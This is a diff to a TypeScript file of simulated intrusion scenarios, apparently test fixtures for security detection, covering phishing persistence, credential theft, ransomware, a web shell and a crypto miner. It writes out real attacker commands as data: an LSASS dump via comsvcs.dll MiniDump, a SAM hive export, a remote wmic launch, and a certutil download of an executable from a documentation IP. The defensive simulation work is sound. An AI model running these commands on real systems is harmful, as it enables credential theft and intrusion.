@@ -1,5 +1,5 @@
 // The sample's intrusions. Every name and address in them is reserved for documentation.
-import type { DeviceRole } from '../../inventory/sample';
+import type { DeviceRole } from '../../inventory/devices';
 import {
   connects,
   encoded,
@@ -43,6 +43,7 @@ const phishing: Run = {
       children: [
         {
           path: IMPLANT,
+          keepsRunning: true,
           activity: [
             beacon,
             setsValue('hkcu\\software\\microsoft\\windows\\currentversion\\run\\syncsvc'),
@@ -60,9 +61,15 @@ const credentialTheft: Run = {
     {
       path: system32('rundll32'),
       args: 'c:\\windows\\system32\\comsvcs.dll, MiniDump 712 c:\\windows\\temp\\l.dmp full',
+      leavesFiles: true,
       activity: [opens(system32('lsass')), writes('c:\\windows\\temp\\l.dmp')],
     },
-    { path: system32('reg'), args: 'save hklm\\sam c:\\windows\\temp\\s.hiv' },
+    {
+      path: system32('reg'),
+      args: 'save hklm\\sam c:\\windows\\temp\\s.hiv',
+      leavesFiles: true,
+      activity: [writes('c:\\windows\\temp\\s.hiv')],
+    },
     {
       path: system32('wbem\\wmic'),
       args: '/node:app-003 process call create "c:\\windows\\temp\\upd.exe"',
@@ -74,6 +81,7 @@ const credentialTheft: Run = {
 const ransomware: Run = {
   path: 'c:\\windows\\temp\\upd.exe',
   asSystem: true,
+  keepsRunning: true,
   activity: [
     beacon,
     writes('d:\\shares\\finance\\forecast.xlsx.locked'),
@@ -96,6 +104,7 @@ const webShell: Run = {
       path: system32('certutil'),
       args: '-urlcache -f http://203.0.113.90/t.txt c:\\windows\\temp\\t.exe',
       asSystem: true,
+      leavesFiles: true,
       activity: [connects('203.0.113.90', 80), writes('c:\\windows\\temp\\t.exe')],
     },
   ],
@@ -113,6 +122,7 @@ const miner: Run = {
     {
       path: '/tmp/.x/kworkerd',
       args: '-o stratum+tcp://pool.coins.example:3333',
+      keepsRunning: true,
       activity: [connects('203.0.113.121', 3333, 'pool.coins.example')],
     },
   ],
